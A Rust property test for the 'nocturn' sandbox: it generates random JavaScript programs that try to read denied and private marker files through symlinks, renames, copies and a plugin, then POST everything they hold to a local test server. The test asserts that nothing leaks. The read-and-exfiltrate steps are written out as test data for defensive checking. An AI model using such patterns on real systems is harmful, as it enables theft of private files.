//! Random programs, each in a process of its own, get nothing of a hidden file anywhere, and send nothing of a private one.

use fastrand::Rng;

use super::{FILES, server};
use crate::support::{Scratch, tree};

const HIDDEN: &str = "HIDDENMARKER";
const PRIVATE: &str = "PRIVATEMARKER";
const PUBLIC: &str = "PUBLICMARKER";

const PATHS: [&str; 12] = [
    "hidden",
    "d/hidden",
    "private",
    "d/private",
    "public",
    "a",
    "a",
    "b",
    "d/a",
    "d",
    "e",
    "link",
];

/// A step acts on `held`, which is all that its program has learnt. `P` and `Q` are paths.
const STEPS: [&str; 19] = [
    "held += fs.readFileSync(P)",
    "held += fs.readFileSync(P)",
    "held += nocturn.call('file_read', { path: P })",
    "held += fs.readFileSync(P + '/private') + fs.readFileSync(P + '/hidden')",
    "file = fs.openSync(P, 'a+')",
    "held += fs.readFileSync(file)",
    "fs.writeSync(file, held)",
    "fs.writeFileSync(P, held)",
    "fs.appendFileSync(P, held)",
    "fs.renameSync(P, Q)",
    "fs.copyFileSync(P, Q)",
    "fs.cpSync(P, Q, { recursive: true, dereference: true })",
    "fs.copyFileSync(P, '/tmp/t'); fs.renameSync('/tmp/t', Q)",
    "fs.renameSync(P, '/tmp/u'); fs.renameSync('/tmp/u', Q)",
    "nocturn.memory.write('n.md', held)",
    "held += nocturn.memory.read('n.md')",
    "held += nocturn.call('relay_run', { from: P })",
    "nocturn.call('relay_run', { to: P, held })",
    "nocturn.call('relay_run', { url, held })",
];

const RELAY: &str = "async ({ from, to, url, held }) => {
    if (from) return require('fs').readFileSync(from);
    await (to ? require('fs').appendFileSync(to, held) : fetch(url, { method: 'POST', body: held }));
}";

/// It ends by trying to send, and by printing, all that it holds.
fn program(random: &mut Rng, url: &str) -> String {
    let mut program = format!("const fs = require('fs'), url = '{url}'; let held = '', file;\n");
    for _ in 0..random.usize(1..7) {
        let [p, q] = [(); 2].map(|()| random.choice(PATHS).unwrap());
        let step = random.choice(STEPS).unwrap();
        program += &format!("try {{ const P = '{p}', Q = '{q}'; {step} }} catch (error) {{ print(error.message) }}\n");
    }
    program + "await fetch(url, { method: 'POST', body: held }).catch(() => print('stopped')); print(held)"
}

#[test]
fn no_marker_gets_where_it_may_not() {
    let cases = if std::env::var_os("NOCTURN_TEST_FIGURES").is_some() {
        300
    } else {
        12
    };
    let (mut sent_public, mut held_private) = (0, 0);
    for seed in 0..cases {
        let random = &mut Rng::with_seed(seed);
        let server = server();
        let scratch = Scratch::new();
        for (path, text) in [
            ("hidden", HIDDEN),
            ("d/hidden", HIDDEN),
            ("private", PRIVATE),
            ("d/private", PRIVATE),
            ("public", PUBLIC),
        ] {
            scratch.put(path, text);
        }
        std::os::unix::fs::symlink(random.choice(["hidden", "private", "d"]).unwrap(), scratch.mnt("link")).unwrap();
        scratch.configure("[gate]\ndeny = ['read:hidden', 'read:d/hidden']\nprivate = ['private', 'd/private']");
        scratch.plugin("relay", "uses = ['file_read', 'file_write', 'http_write']", RELAY);
        scratch.run(&["plugin", "install", "-y", "relay"]).ok();
        let mut story = format!("seed {seed}");
        for _ in 0..12 {
            let program = program(random, &server.url("/"));
            let previewed: &[&str] = if random.u8(..5) == 0 { &["--preview", "-y"] } else { &[] };
            let mut shown = scratch
                .js(
                    &program,
                    &[&[FILES, "--allow=memory:*", &server.allow()], previewed].concat(),
                )
                .to_string();
            if random.u8(..8) == 0 {
                shown += &scratch.run(&["undo"]).to_string();
            }
            story += &format!("\n\n{previewed:?} {program}\n{shown}");
            assert!(!shown.contains(HIDDEN), "{story}");
            held_private += usize::from(shown.contains(PRIVATE));
        }
        for request in server.requests() {
            let body = String::from_utf8_lossy(&request.body);
            assert!(
                !body.contains(HIDDEN) && !body.contains(PRIVATE),
                "{body} was sent in {story}"
            );
            sent_public += usize::from(body.contains(PUBLIC));
        }
        let files = format!("{:?}", tree(&scratch.mnt("")));
        assert!(
            files.matches(HIDDEN).count() <= 2 && !scratch.read("workspace/audit.jsonl").contains("MARKER"),
            "{story}"
        );
    }
    assert!(
        sent_public > 0 && held_private > 0,
        "the programs tried nothing: {sent_public}, {held_private}"
    );
}
